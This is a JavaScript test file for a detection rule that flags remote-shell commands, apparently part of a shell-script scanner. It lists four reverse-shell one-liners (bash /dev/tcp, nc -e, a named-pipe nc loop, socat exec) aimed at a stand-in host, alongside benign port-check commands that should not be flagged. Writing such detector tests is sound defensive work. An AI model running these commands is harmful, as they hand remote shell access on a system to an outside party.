import { flaggedScripts, quietScripts } from "../../test/support/shell.js";
import { testRule } from "../../test/support/test-rule.js";
import { remoteShell } from "./remote-shell.js";

testRule(remoteShell, {
  flagged: {
    ...flaggedScripts(
      "block",
      "bash -i >& /dev/tcp/peer.invalid/1 0>&1",
      "nc -e /bin/sh peer.invalid 1",
      "cat pipe | sh -i 2>&1 | nc peer.invalid 1 > pipe",
      "socat tcp:peer.invalid:1 exec:sh",
    ),
  },
  quiet: quietScripts(
    "nc -z db 5432",
    "timeout 1 bash -c 'echo > /dev/tcp/db/5432'",
    "socat tcp-listen:80,fork tcp:app:8080",
  ),
});
